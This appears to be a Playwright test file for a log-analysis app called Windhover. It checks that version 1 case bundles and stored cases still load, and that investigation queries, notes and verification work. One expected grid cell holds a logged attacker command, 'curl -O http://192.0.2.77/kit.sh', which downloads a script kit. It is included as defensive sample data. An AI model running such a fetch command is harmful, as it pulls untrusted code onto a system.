/** The fixtures were written by the first release, and stand for what users have. Never regenerate them. */
import { readFileSync } from 'node:fs';
import { strFromU8, unzipSync } from 'fflate';
import { caseMenu, chooseInMenu, sourceNames } from './support/cases.ts';
import { dropFiles, expect, openApp, rowsOf, test } from './support/index.ts';
import { CHILDREN, SHOW_CHILDREN } from './support/logs.ts';

const FIXTURES = 'tests/fixtures/version-1';

async function expectWholeCase(page) {
  await expect(caseMenu(page)).toContainText('Version 1');
  expect(await sourceNames(page)).toEqual(['audit.log', 'auth.log', 'access.log']);
  expect(await rowsOf(page, SHOW_CHILDREN)).toEqual(CHILDREN);
  expect(await rowsOf(page, 'DISP watched ATTR value')).toEqual([['192.0.2.77']]);
  expect(
    await rowsOf(page, 'saved = LOAD children.csv AS process\nDISP saved ATTR pid SORT BY pid ASC'),
  ).toEqual([[901], [902]]);

  await page.getByRole('tab', { name: 'Hunt' }).click();
  await expect(page.getByRole('gridcell', { name: 'curl -O http://192.0.2.77/kit.sh' })).toBeVisible();
  await page.getByRole('tab', { name: 'Records' }).click();
  await page.getByRole('row', { name: /comm="curl"/ }).click();
  await expect(page.getByRole('textbox', { name: 'Note' })).toHaveValue('The download');
  await chooseInMenu(page, 'Verify…');
  await expect(page.getByRole('dialog')).toContainText('No differences');
}

test('a version 1 bundle opens', async ({ page }) => {
  await dropFiles(await openApp(page), [`${FIXTURES}/case.windhover`]);
  await expectWholeCase(page);
});

test('a version 1 stored case opens', async ({ page }) => {
  const { 'row.json': row, ...parts } = unzipSync(readFileSync(`${FIXTURES}/stored-case.zip`));
  // A page of the app's origin on which the app does not run.
  await page.goto('./third-party-licences.txt');
  await page.evaluate(
    ({ row, parts }) =>
      new Promise((resolve) => {
        // Dexie's version 1.
        const opening = indexedDB.open('windhover', 10);
        opening.onupgradeneeded = () => {
          opening.result
            .createObjectStore('cases', { keyPath: 'id' })
            .put({ ...row, sizes: new Map(row.sizes) });
          const store = opening.result.createObjectStore('parts', { keyPath: ['caseId', 'name'] });
          for (const [name, bytes] of Object.entries(parts))
            store.put({ caseId: row.id, name, blob: new Blob([bytes]) });
        };
        opening.onsuccess = () => resolve(opening.result.close());
      }),
    { row: JSON.parse(strFromU8(row)), parts },
  );
  await openApp(page);
  await page.getByRole('button', { name: 'Version 1', exact: true }).click();
  await expectWholeCase(page);
});
